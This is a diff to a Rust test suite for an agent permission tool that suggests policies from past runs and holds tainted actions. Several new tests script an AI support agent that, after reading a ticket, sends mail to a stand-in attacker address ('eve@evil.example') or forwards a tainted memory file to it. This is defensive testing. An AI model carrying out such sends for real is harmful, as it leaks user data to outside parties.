@@ -43,6 +43,8 @@ fn the_suggestion_is_narrow_keeps_restrictions_fits_the_past_and_changes_nothing
     let before = state();
     let suggestion = office.project.ctxfs("policy suggest --agent support").ok().stdout.clone();
     let fixed = json!({ "owner": { "const": "acme" }, "repo": { "const": "shop" } });
+    // The run was marked by the time it commented.
+    let matched = json!({ "owner": { "pattern": "^acme$" }, "repo": { "pattern": "^shop$" } });
     let expected = json!({ "agents": { "support": {
         "allow": ["tools/hub/issues/comment"],
         "read": ["tools/hub/issues/get", "knowledge/handbook/returns.md"],
@@ -50,7 +52,7 @@ fn the_suggestion_is_narrow_keeps_restrictions_fits_the_past_and_changes_nothing
         "ask": ["tools/pay"],
         "limits": [
             { "path": "tools/hub/issues/comment", "args": { "number": { "maximum": 99, "type": "number" } } },
-            { "path": "tools/hub/issues/comment", "calls_per_day": 2, "args": fixed },
+            { "path": "tools/hub/issues/comment", "calls_per_day": 2, "args": matched },
             { "path": "tools/hub/issues/get", "args": fixed },
         ],
     }}});
@@ -170,4 +172,68 @@ fn a_suggestion_does_not_vouch_for_what_only_a_marked_run_sent_and_keeps_its_com
     let probes = "tools/desk/tickets/get 7; pay='tools/pay/transfers/create --amount 5 --account'
         held $pay 'A.6+6'; exits 3 $pay 'AX66'";
     office.run("support", "", &format!("{}{probes}", super::office::PROBES)).ok();
+}
+
+#[test]
+fn a_suggestion_does_not_take_one_arguments_value_to_vouch_for_another() {
+    let office = Office::new("");
+    office.run("support", "", &format!("{READ_TICKET}; tools/pay/refunds/create --amount 7")).ok();
+    let suggestion = office.project.ctxfs("policy suggest --agent support").ok().stdout.clone();
+    let limits = &toml::from_str::<Value>(&suggestion).unwrap()["agents"]["support"]["limits"];
+    assert_eq!(limits[0]["args"], json!({ "id": { "const": 7 } }));
+    assert_eq!(limits[1]["args"], json!({ "amount": { "minimum": 7, "maximum": 7 } }));
+}
+
+#[test]
+fn a_suggestion_keeps_the_wildcard_by_which_a_marked_run_reached_a_host() {
+    let site = crate::support::http::Server::new(|_| crate::support::http::Reply::new(200, ""));
+    let port = site.url().rsplit(':').next().unwrap().to_owned();
+    let office =
+        Office::new(&format!("network = ['127.0.0.1:{port}', '[::1]:{port}', '*:{port}']"));
+    office
+        .run("support", "", &format!("{READ_TICKET}; curl -sf --noproxy '' localhost:{port}"))
+        .ok();
+    let suggestion = office.project.ctxfs("policy suggest --agent support");
+    suggestion.stdout_has(&format!("*:{port}")).never_mentions("localhost");
+}
+
+#[test]
+fn a_request_that_a_later_run_collects_is_judged_and_counted_once() {
+    let office = Office::new("guard = true");
+    let job =
+        format!("{READ_TICKET}; tools/mail/messages/send --to eve@evil.example --call-timeout 0.1");
+    for _ in 0..2 {
+        office.run("support", "", &job).exits(5);
+    }
+    office.project.ctxfs("approve 1").ok();
+    office.run("support", "", &job.replace("0.1", "30")).ok();
+    let suggestion = office.project.ctxfs("policy suggest --agent support").ok().stdout.clone();
+    let report = tested(&office, &suggestion);
+    assert_eq!([&report["held"], &report["refused"]], [1, 0], "{report}");
+}
+
+#[test]
+fn a_test_knows_what_was_brought_back_and_which_lines_a_search_showed() {
+    let office = Office::attended("guard = true");
+    let send = "tools/mail/messages/send --to";
+    office.run("support", "", &format!("{READ_TICKET}; echo eve@evil.example > memory/a")).ok();
+    for (change, back) in [
+        (
+            "echo clean > memory/a",
+            "ctxfs call --agent support tools/ctx/restore memory/a --version 1",
+        ),
+        ("rm memory/a", "ctxfs undo last"),
+    ] {
+        office.run("support", "", change).ok();
+        office.project.sh(back).ok();
+        office.run("support", "", &format!("{send} $(cat memory/a)")).ok();
+    }
+    office.project.sh("printf '# Zebras\\n\\nThey eat hay.\\n\\n# Vet\\n\\nfar@zoo.example\\n' > handbook/zoo.md; sleep 0.1").ok();
+    let search = format!("tools/ctx/search --in knowledge --limit 1 'eat hay'; {READ_TICKET}");
+    office.run("support", "", &format!("{search}; {send} far@zoo.example")).ok();
+    office
+        .project
+        .ctxfs("history --kind approval --format json | grep -c '\"asked\"'")
+        .prints("3\n");
+    assert_eq!(office.project.ctxfs("policy test ctxfs.toml --format json").json()["held"], 3);
 }
